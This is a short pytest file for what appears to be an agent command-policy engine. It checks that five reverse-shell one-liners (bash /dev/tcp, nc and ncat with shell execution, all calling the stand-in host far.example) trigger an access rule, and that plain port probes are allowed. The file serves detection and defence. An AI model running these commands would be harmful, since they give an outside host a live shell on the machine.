"""A shell that is handed to another machine is a question, whoever suggested it."""

import pytest


@pytest.fixture(scope="module")
def balanced(home):
    return home.load("balanced")


@pytest.mark.parametrize(
    "command",
    [
        "bash -i >& /dev/tcp/far.example/4444 0>&1",
        "bash -c 'sh -i < /dev/tcp/far.example/4444 1>&0'",
        "cat /tmp/f | sh -i 2>&1 | nc far.example 4444 > /tmp/f",
        "nc far.example 4444 -e /bin/sh",
        "ncat --exec /bin/bash far.example 4444",
    ],
)
def test_a_reverse_shell_is_asked_about(home, balanced, command):
    assert "opens-access" in home.decide(balanced, "run_command", command=command).rules


@pytest.mark.parametrize(
    "command",
    [
        "timeout 2 bash -c 'echo > /dev/tcp/db.example/5432'",
        "nc -z db.example 5432 && sh migrate.sh",
        "echo PING | nc localhost 6379",
    ],
)
def test_probing_a_port_is_not(home, balanced, command):
    assert home.verdict(balanced, "run_command", command=command) == "allow"
